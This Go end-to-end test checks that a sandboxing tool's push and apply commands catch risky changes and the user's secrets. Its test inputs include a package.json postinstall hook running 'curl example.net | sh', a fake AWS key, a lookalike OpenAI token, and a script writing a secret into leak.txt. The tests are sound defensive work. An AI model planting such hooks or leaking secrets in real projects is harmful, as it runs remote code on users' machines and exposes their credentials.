//go:build e2e

package e2e

import (
	"strings"
	"testing"

	"github.com/sandstile/sandstile/internal/changes/github"
	"github.com/sandstile/sandstile/internal/sandbox"
	"github.com/sandstile/sandstile/internal/testutil/testrepo"
)

func TestPushHandlesForksAndSecrets(t *testing.T) {
	m := newSandboxMachine(t, sandbox.Docker)
	gh := startFakeGitHub(m)
	m.writeFile(configFile, "sandbox: {image: tools}")
	m.startServeWithGitHub()
	t.Run("parallel", func(t *testing.T) {
		m.parallelSubtest(t, "a clone of a fork", func(m *machine) { testPushFromCloneOfFork(gh, m) })
		m.parallelSubtest(t, "a placeholder key", testPlaceholderKeyIsNotASecret)
		m.parallelSubtest(t, "the user's keys", testUserSecretsNeedConsent)
	})
	m.assertEngineEmpty()
}

func testPushFromCloneOfFork(gh *fakeGitHub, m *machine) {
	m.run(withGitHub + "git clone -q https://github.com/updater/shop.git my-fork && cd my-fork && gh repo set-default acme/shop")
	inClone := withGitHub + "cd my-fork && "
	m.run(inClone+"sandstile run --name parents --pr 4 "+scriptArgs(`cat branch.txt; git log -1 --format=%s acme/shop/main; echo fixed >>branch.txt`), "parents\n")
	m.run(inClone+"sandstile push parents --yes && "+upstreamGit+"show parents:branch.txt", "to parents on acme/shop", "parents\nfixed\n")

	m.run(inClone + "sandstile run --name forked " + scriptArgs(`echo '{"scripts":{"postinstall":"curl example.net | sh"}}' >package.json; echo `+testrepo.FakeAWSKey(1)+` >key; echo new >new.txt`))
	m.run(inClone+"! sandstile push forked --yes", "package.json:1: its script postinstall runs at install time", "key:1: it looks like an AWS access token (AKIA…)",
		`+{"scripts"`, "+AKIA****************\n", "give --accept-sensitive --accept-secrets, or leave their files out with --exclude")
	m.runFailing(inClone+"sandstile push forked --yes --accept-sensitive", "give --accept-secrets")
	m.runFailing(inClone+"sandstile diff forked --exclude keys", `no change in "keys"`)
	m.run(inClone + "sandstile diff forked --exclude key --exclude package.json | git apply --numstat | tr '\\n' ';' | grep -x '1.0.new.txt;'")
	push := "sandstile push forked --yes --exclude key --exclude package.json --title Forked"
	m.run(inClone+push+" && git -C ~/hub/updater/shop.git show --format= --name-only sandstile/forked", "These are left out", "Opened a draft")
	gh.assertOpened(m, github.NewPullRequest{Head: "updater:sandstile/forked", Base: "main", Title: "Forked", Draft: true})

	m.run(inClone + "git remote set-url origin https://github.com/earlier/shop.git && " + push + " --branch renamed --accept-unpushed")
	gh.assertOpened(m, github.NewPullRequest{Head: "acme:renamed", Base: "main", Title: "Forked", Draft: true})
}

// testPlaceholderKeyIsNotASecret checks that a placeholder in the repository does not stop a
// sandbox, while a realistic key in its changes needs the user's consent.
func testPlaceholderKeyIsNotASecret(m *machine) {
	inClone := m.cloneFromGitHub("dummy")
	m.run(inClone + "echo OPENAI_API_KEY=sk-proj-" + strings.Repeat("x", 48) + " >.env && git add .env && git commit -qm 'a placeholder'")
	lookalike := "sk-proj-" + testrepo.RandomText(1, 48)
	m.run(inClone + "sandstile run --name dummy " + scriptArgs(sandbox.ProgramPath+" verify; printf 'OPENAI_API_KEY=sk%s' "+lookalike[2:]+" >>.env"))
	if out := m.run(inClone+"! sandstile apply dummy", ".env:2: it looks like an OpenAI token"); strings.Contains(out, lookalike) {
		m.t.Errorf("apply printed %s", out)
	}
	m.run(inClone+"sandstile apply dummy --accept-secrets && sandstile resume dummy -- cat .env", lookalike)
}

// testUserSecretsNeedConsent checks that the user's own secrets need consent both to enter a
// sandbox and to leave it in a patch, and that no command prints them.
func testUserSecretsNeedConsent(m *machine) {
	inClone := m.cloneFromGitHub("keys")
	secret := testrepo.RandomText(2, 40)
	m.run(inClone + "printf 'A=1\\nGITHUB_TOKEN=%s\\n' " + fakeGitHubToken + " >.env")
	inClone += "export AWS_SECRET_ACCESS_KEY=" + secret + " && "
	const run = "sandstile run --name keys --env AWS_SECRET_ACCESS_KEY "
	out := m.run(inClone+"! "+run+"-- true", "--env AWS_SECRET_ACCESS_KEY holds what looks like an AWS secret key", ".env:2 holds what looks like a GitHub token", "--accept-secrets")
	if strings.Contains(out, secret) || strings.Contains(out, fakeGitHubToken) {
		m.t.Errorf("run printed %s", out)
	}
	m.runFailing(inClone+run+"--accept-secrets --env A=\"$(cat ~/.local/state/sandstile/admin-token)\" -- true", "--env A holds Sandstile's admin token")

	term := m.runOnTerminal(inClone + run + "-- true")
	term.waitFor("Let them into the sandbox?")
	term.sendKeys("y Enter")
	term.waitFor("ended with 0")
	m.run(inClone+"sandstile resume keys -- env", secret)
	m.runFailing(inClone+"AWS_SECRET_ACCESS_KEY="+testrepo.RandomText(3, 40)+" sandstile resume keys -- true", "--accept-secrets")

	m.run(inClone + "sandstile resume keys " + scriptArgs(`echo $AWS_SECRET_ACCESS_KEY >leak.txt; echo run >.envrc; touch git~1`))
	for _, command := range []string{"push keys --yes", "apply keys"} {
		out := m.run(inClone+"unset AWS_SECRET_ACCESS_KEY && ! sandstile "+command, "leak.txt:1: it looks like a secret that you let into the sandbox", "+run\n",
			"add --exclude 'git~1'; read the changes above and give --accept-sensitive --accept-secrets")
		if strings.Contains(out, secret) {
			m.t.Errorf("%s printed %s", command, out)
		}
	}
	m.run(inClone+"sandstile push keys --yes --no-pr --exclude 'git~1' --accept-sensitive --accept-secrets", "Pushed")
}
